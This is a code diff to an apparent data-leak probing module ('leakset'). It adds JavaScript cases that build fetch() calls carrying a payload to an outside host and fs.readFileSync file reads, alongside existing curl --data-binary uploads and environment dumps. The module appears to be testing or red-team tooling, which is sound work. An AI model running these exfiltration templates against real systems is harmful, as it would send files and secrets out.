@@ -4,14 +4,13 @@ import posixpath
 import shlex
 from collections.abc import Iterator
 
-from leakset.calls.dialects import CARRIED, Sqlite, dialect_of
 from leakset.calls.forms import Slot
 from leakset.calls.moves import PAYLOAD
-from leakset.calls.places import NEW_TABLE, Places, rooted
+from leakset.calls.places import ELSEWHERE, NEW_TABLE, Places, rooted
+from leakset.calls.sql.dialects import CARRIED, Sqlite, dialect_of
 from leakset_base.calls.probes import TableInfo
 from leakset_base.calls.templates import literal
 
-ELSEWHERE = "outside.example"
 _MOST_TABLES = 12
 
 
@@ -54,6 +53,9 @@ def carrying(slot: Slot, places: Places) -> Iterator[str]:
         yield from (
             f"open({rooted(each)!r}, 'w').write('{{{{payload|json}}}}')" for each in places.outlet_files
         )
+    elif slot.kind == "javascript":  # an expression, or a function that may be given a page
+        url = f"'{places.stranger}/?q={{{{payload|url}}}}'"
+        yield from (f"fetch({url})", f"(page) => page?.goto ? page.goto({url}) : fetch({url})")
     elif slot.kind in ("path", "folder"):
         yield from (f"{rooted(each)}/{PAYLOAD}" for each in places.outlet_folders)
         yield PAYLOAD
@@ -61,7 +63,7 @@ def carrying(slot: Slot, places: Places) -> Iterator[str]:
         yield f"{PAYLOAD}.{ELSEWHERE}"
     elif slot.kind == "email":
         yield f"{PAYLOAD}@{ELSEWHERE}"
-    elif slot.kind not in ("choice", "flag", "number"):
+    elif slot.kind not in ("choice", "flag", "number", "element"):
         yield PAYLOAD
 
 
@@ -82,6 +84,8 @@ def taking(slot: Slot, place: str, places: Places) -> Iterator[str]:
         yield from (f"curl -s --data-binary @{_word(file)} {each}/" for each in places.urls)
     elif slot.kind == "code":
         yield from (f"{each}(open({rooted(file)!r}, errors='replace').read())" for each in ("print", ""))
+    elif slot.kind == "javascript":
+        yield f"require('fs').readFileSync({rooted(file)!r}, 'latin1')"
     elif slot.kind == "glob":
         yield from (literal(file), "**/" + literal(posixpath.basename(file)))
 
@@ -108,6 +112,7 @@ def plain(slot: Slot, places: Places) -> list[str]:
         "sql": ["SELECT 1", *(each.replace("{{payload|sql}}", "note") for each in carrying(slot, places))],
         "shell": ["env", "ls"],
         "code": ["print(__import__('os').environ)", "1"],
+        "javascript": ["() => 1", "1"],
         "glob": ["*", "**/*", ".*", ""],
         "table": [literal(each.name) for each in sorted(tables, key=lambda each: bool(each.secrets))],
         "host": [ELSEWHERE, *(each.partition("//")[2] for each in places.urls if "//" in each)],
